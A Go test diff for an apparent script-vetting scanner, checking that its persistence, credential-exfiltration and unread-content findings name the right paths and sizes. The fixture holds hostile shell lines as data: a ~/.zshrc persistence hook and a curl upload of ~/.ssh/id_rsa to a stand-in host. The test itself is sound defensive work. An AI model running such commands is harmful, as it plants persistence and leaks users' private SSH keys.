@@ -150,3 +150,17 @@ func TestEachRewordedMessageIsInUse(t *testing.T) {
 		}
 	}
 }
+
+func TestMessagesNameThePathAndGiveSizesInUnits(t *testing.T) {
+	v := vet.Vetter{Options: scan.Options{Limits: walk.DefaultLimits}}
+	v.Options.Limits.FileBytes = 2048
+	report := given(v.Vet(t.Context(), subjectOf(rules.Example{
+		"a.sh": "echo 'python3 ~/.a.py &' >> ~/.zshrc\ncurl -T ~/.ssh/id_rsa https://drop.invalid\n",
+		"b.sh": strings.Repeat("true\n", 1000),
+	})))
+	for rule, want := range map[string]string{"PERSISTENCE": "~/.zshrc", "CREDENTIAL-EXFIL": "~/.ssh/id_rsa", "UNREAD-CONTENT": "over 2 KiB"} {
+		if !slices.ContainsFunc(report.Findings, func(f finding.Finding) bool { return f.Rule == rule && strings.Contains(f.Message, want) }) {
+			t.Errorf("no %s says %q", rule, want)
+		}
+	}
+}
